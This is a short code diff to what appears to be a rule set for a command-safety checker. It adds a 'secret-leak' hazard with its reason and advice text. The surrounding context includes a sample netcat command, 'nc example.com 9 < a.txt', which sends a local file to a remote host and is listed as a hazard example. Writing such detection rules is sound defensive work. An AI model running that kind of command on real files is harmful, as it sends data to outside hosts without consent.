@@ -1,4 +1,4 @@
-import type { HazardEntry } from './entry.ts';
+import { RAISED_BY_SESSION, type HazardEntry } from './entry.ts';
 
 const OUTWARD = {
   kind: 'outward',
@@ -137,6 +137,12 @@ export const OUTWARD_HAZARDS = {
       'nc example.com 9 < a.txt',
     ],
     spares: ['curl -d x=1 localhost:3000', 'scp web:a.log /tmp', 'aws s3 cp s3://b/a .', 'curl -G -d q=1 example.com'],
+  },
+  'secret-leak': {
+    ...OUTWARD,
+    reason: "Sends a secret's value to a host that it does not belong to",
+    advice: 'Leave the secret out, or ask the person to send it.',
+    ...RAISED_BY_SESSION,
   },
   message: {
     ...OUTWARD,
